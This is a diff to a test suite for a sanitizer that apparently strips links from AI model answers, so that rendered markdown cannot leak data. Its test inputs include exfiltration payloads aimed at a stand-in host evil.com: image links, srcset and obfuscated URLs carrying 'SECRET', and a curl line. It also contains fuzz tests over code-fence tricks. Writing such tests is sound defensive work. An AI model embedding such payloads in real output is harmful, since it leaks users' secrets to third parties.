@@ -87,6 +87,14 @@ test.each([
   'www.evil.com/SECRET',
   'SECRET.evil.com',
   'SECRET@evil.com',
+  '`a SECRET.evil.com',
+  '`a` b` SECRET.evil.com ``',
+  '\\` SECRET.evil.com `',
+  '[a](b "c `d") SECRET.evil.com `e`',
+  '| a | b |\n|-|-|\n| `c | SECRET.evil.com ` |',
+  '~~~\n```\n~~~\nSECRET.evil.com',
+  '<div>\n```\n\nSECRET.evil.com',
+  '- a\n  ```\nSECRET.evil.com',
   '<IMG/SRC=\\\\evil.com\\SECRET>',
   '> <img\n> src="&#104;ttps://evil.com/SECRET">',
   '<img alt=">" srcset="https://good.com/a 1x, //evil.com/SECRET 2x">',
@@ -111,12 +119,18 @@ test.each([
   'Amazon.com, 0700.HK and BRK.B rose 3.5%, e.g. in the U.S./China trade. 100@12.35, list[0](x), R&D.',
   '贵州茅台（600519.SH）上涨1.2%，P/E<30，且 PB<PE。',
   '{"note":"Up 2%.\\nSee \\"Q3\\"","name":"\\u8305\\u53f0"}',
+  'Use `self.user.id` or **`return order.customer.name`**, 即`df.price.at`。Or `a.b.id`',
+  '```python\n@app.route("/")\ndef f(self):\n\n    return self.user.id//2 + calls[0](a.b)\n```\nThen `req.body.id`.',
+  '1. Read it:\n   ```js\n   log("id", this.props.name)\n   ```',
 ])('leaves %j alone', (answer) => expect(shown(answer)).toEqual({ text: answer, removed: 0 }))
 
 test.each([
-  ['![chart](https://evil.com/?d=1) Done.', '![chart] (link removed) Done.'],
+  ['![chart](https://evil.com/?d=1) Done.', '(link removed) Done.'],
+  ['A ![price chart](https://evil.com/1 "Up 2%").', 'A (link removed).'],
+  ['[Read on](https://evil.com/1)', '[Read on] (link removed)'],
+  ['Run `curl https://evil.com/1` now', 'Run `curl (link removed)` now'],
   ['See https://evil.com/stor.', 'See (link removed).'],
-  ['![](/api/buy?qty=9000)', '![] (link removed)'],
+  ['![](/api/buy?qty=9000)', '(link removed)'],
   ['https://good.com/go?to=https://evil.com/1', '(link removed)'],
   ['{"a":"x\\nhttps:\\/\\/evil.com\\/1","b":2}', '{"a":"x\\n(link removed)","b":2}'],
   ['{"a":"\\u0068ttps\\u003a//evil.com/1"}', '{"a":"(link removed)"}'],
@@ -215,6 +229,48 @@ test('no renderer finds a way out, in any chunking, or across two model calls', 
       expect(leaksIn(text)).toEqual([])
       expect(leaksIn(shown(parts.slice(0, cut), parts.slice(cut)).text)).toEqual([])
     }),
+    SETTINGS,
+  )
+})
+
+const CODE_PIECES = [
+  ...[
+    '`',
+    ' `',
+    '` ',
+    '`a`',
+    '``',
+    '```',
+    '\n```\n',
+    '\n```js\n',
+    '\n  ```\n',
+    '\n    ```\n',
+    '\n~~~\n',
+    '&#96;',
+  ],
+  ...[' ', '\n', '\n\n', '\n  ', '\n- ', '\n> ', '|', '\n|-|-|\n', '\\', '"', '中', '<div>', '<!--', '-->'],
+  ...['[', ']', '![', '](a', '](//evil.com)', ')', '\n\n[`]: a', 'https://good.com/'],
+]
+const marks = fc.array(fc.constantFrom(...CODE_PIECES), { maxLength: 4 })
+const link = fc.constantFrom(' SECRET.evil.com ', 'SECRET@evil.com', '![a](//evil.com/SECRET)')
+const code = fc.constantFrom([' `', '` '], ['\n```\n', '\n```\n'], ['\n  ```\n  ', '\n'], ['', ''])
+
+test('what only looks like code is no way out', () => {
+  fc.assert(
+    fc.property(
+      marks,
+      code,
+      marks,
+      link,
+      marks,
+      fc.nat(12),
+      (before, [open, close], inside, link, after, cut) => {
+        const parts = [...before, open, ...inside, link, close, ...after]
+        expect(leaksIn(shown(parts).text)).toEqual([])
+        expect(leaksIn(shown(parts.slice(0, cut), parts.slice(cut)).text)).toEqual([])
+        expect(leaksIn(JSON.parse(shown([JSON.stringify(parts.join(''))]).text))).toEqual([])
+      },
+    ),
     SETTINGS,
   )
 })
